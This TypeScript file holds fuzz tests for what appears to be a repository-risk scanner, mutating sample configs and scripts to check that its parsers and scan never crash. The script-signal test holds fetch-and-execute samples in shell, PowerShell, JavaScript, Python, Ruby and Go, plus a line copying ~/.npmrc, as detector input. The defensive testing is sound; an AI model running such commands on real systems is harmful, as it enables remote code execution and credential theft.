// Fuzz tests: the parsers, the glob matchers and a whole scan must cope with randomly damaged input.
import assert from "node:assert/strict";
import { chmodSync } from "node:fs";
import { test } from "node:test";
import { skim, skimImports } from "../../src/analysis/source/skim.ts";
import { compileNameGlob, compilePathGlob, createRoughNameFilter, expandBraces } from "../../src/machine/globs.ts";
import { foldCase } from "../../src/machine/paths.ts";
import { parseDotenv } from "../../src/parsers/dotenv.ts";
import { parseGitConfig } from "../../src/parsers/git-config.ts";
import { parseGitIndex } from "../../src/parsers/git-index.ts";
import { parseIni } from "../../src/parsers/ini.ts";
import { findJavascriptImports } from "../../src/parsers/javascript/imports.ts";
import { parseJsonc } from "../../src/parsers/jsonc/parser.ts";
import { parseMarkdown } from "../../src/parsers/markdown.ts";
import { findPythonImports } from "../../src/parsers/python.ts";
import { parseShell } from "../../src/parsers/shell/parser.ts";
import { parseToml } from "../../src/parsers/toml/parser.ts";
import { parseYamlDocuments } from "../../src/parsers/yaml/documents.ts";
import { readMod } from "../../src/readers/claude/mod-source.ts";
import { findScriptSignals } from "../../src/risk/risk.ts";
import { toPlainJson } from "../support/plain-json.ts";
import { countRounds, createRandom } from "../support/random.ts";
import { hook, SETTINGS, TASKS } from "../support/samples.ts";
import { world } from "../support/world.ts";

const ROUNDS = countRounds({ quick: 6, full: 60 }) * 50;
const PIECES = [
  ..."{}[]()<>\"'`\\/*#$%&|;:,.=-!?@ \t\r\n\0\u2028\ud800é01ex",
  "\\u",
  '"""',
  "//",
  "/*",
  "${",
  "$(",
  "<<",
  "---",
  "- ",
  ": ",
  "&a ",
  "*a",
  "__proto__",
  "null",
];

/** Makes one to five random insertions, deletions or replacements in `text`. */
function mutate(rng, text) {
  let result = text;
  for (let edits = 1 + rng.below(5); edits > 0; edits--) {
    const [at, from] = [rng.below(result.length + 1), rng.below(result.length + 1)];
    const piece = rng.pick([
      rng.pick(PIECES),
      rng.pick(PIECES),
      "",
      result.slice(from, from + 12),
      rng.pick(PIECES).repeat(rng.below(300)),
    ]);
    result = result.slice(0, at) + piece + result.slice(at + rng.pick([0, 0, 1, 2, 999]));
  }
  return result;
}

const JSON_TEXT =
  '{"version": "2.0.0", "tasks": [{"label": "a\\n\\u0041", "command": "x", "args": [1.5e3, true, null], "dependsOn": ["b", {"type": "npm"}], "runOptions": {"runOn": "folderOpen"}}], "tasks.0.linux": {"options": {}}}';
const TOML_TEXT =
  'notify = ["a", \'b\']\nd = 1979-05-27T07:32:00Z\n[[hooks.Stop]]\nhooks = [{ command = """x\\\n y\\u0041""", n = 0x1_f }] # c\n[a."b".c]\ne = -1.5e3\n';
const MARKDOWN =
  "---\nname: &a x\nhooks:\n  Stop:\n    - matcher: 'a''b'\n      hooks: [{command: \"x\\ty\", n: *a}]\n    - command: >-\n        z\n---\n!`date`\n```!\nls\n```";
const SHELL =
  "f() { A=(a b); cd \"${X:-$(pwd)}\" && env B=1 node -r ./a `b` 2>&1 | sh -c '$1' <<E\n$x\nE\n}; case $1 in a) npm run x;; esac; for i in *; do . $i; done; [[ a ]] || ((1<<2)) %~dp0";
const SCRIPT =
  "import a from './a'; export const register = (on) => on('a', {b: /[/]/}, async ($) => `${$.c.d('\\u{41}')}`) // e\nfrom f import (g as h)";
const JAVASCRIPT =
  'const { execSync: run } = require("child_process"); for (const d of ["a", b ? "c" : `${e}/f`]) { process.chdir(d); run("npm run " + x, { cwd: path.join(__dirname, d) }); import(d) }';
const PYTHON =
  'import subprocess as s, sys\nsys.path.insert(0, Path(__file__).parents[1] / f"{a}b")\nfor c in [["npm", "x" if y else "z"]]:\n  s.run(c, cwd="%s" % d)\nexec(open("a").read())';
const MAKEFILE =
  "include $(A).mk\nA != ls\ndefine d\n\tsh $(1)\nendef\nalias e := f\nall x: $(wildcard *.js) %.y; node $<\n\t@$(MAKE) -C $@ \\\n {{b}}\n";
const GIT_CONFIG =
  '[core] fsmonitor = "sh a.sh; \\"b\\"" \\\n\tc # d\r\n\thooksPath = t/_\n[includeIf "a\\b"]\npath = ../.git/config\n[alias.e]\nf = !make\n[url "ext::g"]\ninsteadOf\n';
const LEFTHOOK =
  "extends: [t/*.yml]\ntemplates: {a: b}\npre-commit:\n  scripts:\n    a.sh: {runner: sh}\n  jobs:\n    - group:\n        jobs: [{run: lint-staged, skip: [{run: c}]}]\n";

/** Each row is `[format, sample text, a function that parses a text and returns its problems]`. */
const PARSERS = [
  ["JSONC", JSON_TEXT, (text) => parseJsonc(text).problems],
  ["TOML", TOML_TEXT, (text) => parseToml(text).problems],
  ["front matter", MARKDOWN, (text) => parseMarkdown(text, ["hooks"]).problems],
  ["ini", 'a-b[] = \'c\' ; d\r"e"="f\\u0041"\n[g]\nh=i\\#j\n', (text) => parseIni(text).problems],
  ["dotenv", "export A='b'\nC=\"d\ne\" # f\n", (text) => parseDotenv(text).problems],
  [
    "shell",
    SHELL,
    (text) =>
      ["posix", "windows"].flatMap((dialect) =>
        parseShell(text, dialect).complete ? [] : [{ cause: "too deep", offset: 0 }],
      ),
  ],
  [
    "script",
    SCRIPT,
    (text) =>
      [findJavascriptImports(text), findPythonImports(text)] &&
      readMod(text, true).map(({ kind, offset }) => ({ cause: kind, offset })),
  ],
  ["git config", GIT_CONFIG, (text) => parseGitConfig(text).problems],
  ["YAML", `%YAML 1.2\n${MARKDOWN.split("\n!")[0]}\n${LEFTHOOK}`, (text) => parseYamlDocuments(text).problems],
];
for (const [seed, [name, sample, findProblems]] of PARSERS.entries()) {
  test(`parsing mutated ${name} never throws, and each problem has a valid offset and a plain cause`, () => {
    const rng = createRandom(seed);
    for (let round = 0; round < ROUNDS; round++) {
      const text = mutate(rng, sample);
      for (const { cause, offset } of findProblems(text)) {
        assert.ok(offset >= 0 && offset <= text.length, JSON.stringify(text));
        assert.match(cause, /^[a-z0-9 ]+[\]}]?$/);
      }
    }
  });
}

test("finding the signals of a mutated script never throws, and each signal is inside the script", () => {
  const rng = createRandom(25);
  const samples = [
    [
      "a.sh",
      `${SHELL}\nu=$(curl -s https://example.invalid/a -o "$1" | base64 -d); eval "$u"; cat ~/.npmrc >> ~/.zshrc`,
    ],
    ["a.ps1", "<# a #> $a = (New-Object Net.WebClient).DownloadString('https://example.invalid'); if ($a) { iex $a }"],
    ["a.js", `${JAVASCRIPT}; const f = async ({ a }, b = 1) => eval(await fetch(a).then((r) => atob(r[b]))); f(f)`],
    ["a.py", `${PYTHON}\ndef f(a, b=1):\n  with open(a, "w") as c:\n    return exec(f(urlopen(b).read()))`],
    ["a.rb", 'a = `curl #{b}`; File.open(ENV["HOME"]) do |f| eval Base64::decode64(a), $c{d} end'],
    ["a.go", 'func f(a string) { b, _ := http.Get(a); exec.Command("sh", "-c", b).Run() }'],
  ];
  let signalCount = 0;
  for (let round = 0; round < 3 * ROUNDS; round++) {
    const [path, sample] = rng.pick(samples);
    const text = mutate(rng, sample);
    const signals = findScriptSignals({ path }, text, () => false, round % 4 === 0);
    signalCount += signals.length;
    for (const { offset = 0, sentence } of signals) {
      assert.ok(offset >= 0 && offset <= text.length, JSON.stringify(text));
      assert.doesNotMatch(sentence, /[\ue000\ue001]/, JSON.stringify(text));
    }
  }
  assert.ok(signalCount > ROUNDS);
});

test("parsing a mutated git index never throws, and returns no more paths than its size allows", () => {
  const rng = createRandom(40);
  for (let round = 0; round < ROUNDS; round++) {
    const entries = `${"\0".repeat(61)}\x02ab\0\0\0\0\0\0\0\0`.repeat(3);
    const bytes = Buffer.from(`DIRC\0\0\0${rng.pick(["\x02", "\x04"])}${mutate(rng, `\0\0\0\x03${entries}`)}`);
    assert.ok([...parseGitIndex(bytes)].length <= bytes.length / 31);
  }
});

test("skimming a mutated script never throws, and returns only words that occur in it", () => {
  const rng = createRandom(41);
  for (let round = 0; round < ROUNDS; round++) {
    const text = mutate(rng, rng.pick([SHELL, JAVASCRIPT, PYTHON]));
    const { names, excerpts } = skim(text, rng.pick(["posix", "javascript", "python"]));
    assert.ok(excerpts.every((item) => item.text.length < 1000));
    for (const word of [...names, ...skimImports(text).specifiers].flatMap((item) => item.split(/[/ ${}~]/)))
      assert.ok(text.includes(word), JSON.stringify([word, text]));
  }
});

test("the JSONC parser returns the same value as JSON.parse for any valid JSON", () => {
  const rng = createRandom(10);
  // Few mutations are valid JSON, so even the quick run needs many rounds.
  const rounds = 150 * countRounds({ quick: 30, full: 60 });
  let valid = 0;
  for (let round = 0; round < rounds; round++) {
    const text = mutate(rng, JSON_TEXT);
    let expected: object;
    try {
      expected = JSON.parse(text);
    } catch {
      continue;
    }
    valid++;
    const { value, problems } = parseJsonc(text);
    assert.deepEqual([toPlainJson(value), problems], [expected, []]);
    const last = Object.keys(expected ?? {}).at(-1);
    if (last === undefined) continue;
    assert.deepEqual(toPlainJson(parseJsonc(text, { select: new Map([[last, "all"]]) }).value)[last], expected[last]);
  }
  assert.ok(valid > 100);
});

test("compiling and expanding mutated globs never throws", () => {
  const rng = createRandom(15);
  for (let round = 0; round < ROUNDS; round++) {
    const pattern = mutate(rng, "src/**/[!a-c]?{x,y{z,*}}.ts");
    assert.equal(typeof compilePathGlob(pattern)("src/a/dex.ts"), "boolean", pattern);
    assert.ok(expandBraces(pattern).length > 0, pattern);
  }
});

test("a glob's rough name filter passes every name that the glob matches, and rejects an unrelated name", () => {
  const rng = createRandom(16);
  const randomText = (pieces, maxPieces) =>
    Array.from({ length: 1 + rng.below(maxPieces) }, () => rng.pick(pieces)).join("");
  const letters = ["a", "B", ".", "ß", "é", "e\u0301", "😀", "{", "["];
  let matches = 0;
  for (let round = 0; round < 20 * ROUNDS; round++) {
    const [pattern, name] = [
      randomText([...letters, "*", "*", "?", "[a-z]", "[!a]", "\\a"], 4),
      randomText(letters, 3),
    ];
    const isMatch = compileNameGlob(pattern)(name) || compileNameGlob(foldCase(pattern))(foldCase(name));
    if (isMatch) matches++;
    for (const item of isMatch ? [name, pattern] : [pattern])
      assert.notEqual(createRoughNameFilter(pattern)?.test(foldCase(item)), false, JSON.stringify([pattern, item]));
  }
  assert.ok(matches > ROUNDS);
  for (const pattern of ["[:lower:]", "{}", "@{u}", "[A-Za-z]+\\s+", "*lint*", "[File]::ReadAllText", "*.sh"])
    assert.equal(createRoughNameFilter(pattern).test("notes.txt"), false, pattern);
});

test("explain and accept succeed on mutated files of every kind", async () => {
  const rng = createRandom(20);
  const box = world({
    "package.json": { scripts: { x: "npm run x" } },
    "a.js": "",
    ".claude/skills/m/.claude-plugin/plugin.json": {},
    ".claude/skills/m/hooks/hooks.json": { modules: ["r.js"] },
  });
  box.write({ ".git/config": "[core]\nhooksPath = h\n[include]\npath = more\n", "h/pre-commit": "# LEFTHOOK\n" });
  chmodSync(box.place("h/pre-commit"), 0o755);
  for (let round = 0; round < ROUNDS / 20; round++) {
    const samples = {
      ".git/more": GIT_CONFIG,
      "lefthook.yml": LEFTHOOK,
      [TASKS]: JSON_TEXT,
      ".codex/config.toml": TOML_TEXT,
      ".claude/commands/c.md": MARKDOWN,
      "a.sh": SHELL,
      "t/m.js": JAVASCRIPT,
      "t/m.py": PYTHON,
      Makefile: MAKEFILE,
      justfile: MAKEFILE,
      ".claude/skills/m/hooks/r.js": SCRIPT,
    };
    const files = Object.fromEntries(Object.entries(samples).map(([path, text]) => [path, mutate(rng, text)]));
    box.write({
      ...files,
      [SETTINGS]: hook(`sh a.sh; node t/m.js; python t/m.py; make; just; ${mutate(rng, SHELL)}`, "Stop", {
        commandWindows: mutate(rng, SHELL),
      }),
    });
    const { code, err } = await box.run(rng.pick(["explain", "accept"]), "--deep");
    assert.equal(code, 0, `round ${round}: ${err}`);
  }
});
